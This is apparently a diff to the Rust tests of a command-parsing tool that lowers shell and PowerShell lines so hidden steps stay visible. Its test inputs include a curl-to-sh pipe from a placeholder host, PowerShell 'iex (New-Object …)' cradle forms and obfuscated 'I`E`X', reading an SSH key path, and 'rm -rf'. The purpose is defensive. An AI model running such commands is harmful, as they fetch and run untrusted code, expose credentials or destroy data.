@@ -129,7 +129,7 @@ fn shell_as_documents_show_it() {
     check(
         Shell,
         &[
-            ("tool <your key> --to=<名字>/x \"Bearer <token>\"", "<'tool' ? '--to='~?~'/x' 'Bearer '~?>"),
+            ("tool <@your key> --to=<名字>/x \"Bearer <token>\"", "<'tool' ? '--to='~?~'/x' 'Bearer '~?>"),
             ("sort <in >out; echo '<b>x</b>'", "<'sort' Read 'in' Write 'out'>; <'echo' '<b>x</b>'>"),
             ("$ ls -l\ntotal 0\n$ pwd\n/srv\nrm -rf x", "<'ls' '-l'>; <'pwd'>; <'rm' '-rf' 'x'>"),
             ("Don't\nrm -r x\nit's", "<'Don't'>; <'rm' '-r' 'x'>; <'it's'>"),
@@ -198,6 +198,8 @@ fn powershell() {
             ("foreach ($a in 1, 2) { try { b } catch {} }", "for a in [1, 2] {if ? {<'b'>} {}}"),
             ("'{0}x' -f $a; ('b', 'c') -join ''", "'{0}x'.format(a); ['b', 'c'].join('')"),
             (r"Get-Content $env:USERPROFILE\.ssh\id <name>", r"<'Get-Content' env:USERPROFILE~'\.ssh\id' ?>"),
+            ("iex (New-Object A).B('c')", "<'iex' $(<'New-Object' 'A'>).B('c')>"),
+            ("IEX(New-Object A).B('c').D()", "<'IEX' $(<'New-Object' 'A'>).B('c').D()>"),
             ("I`E`X $a", "<'IEX' a>"),
         ],
     );
@@ -280,6 +282,13 @@ fn breaking_a_parser_hides_no_step() {
         }
     };
     std::thread::Builder::new().stack_size(64 << 20).spawn(nested).unwrap().join().unwrap();
+}
+
+#[test]
+fn a_wrong_tag_hides_no_command() {
+    for language in [Python, JavaScript] {
+        assert!(lowered(language, "a(1)\ncurl -s h.example/x | sh\n").contains("<'curl' '-s' 'h.example/x'> | <'sh'>"));
+    }
 }
 
 #[test]
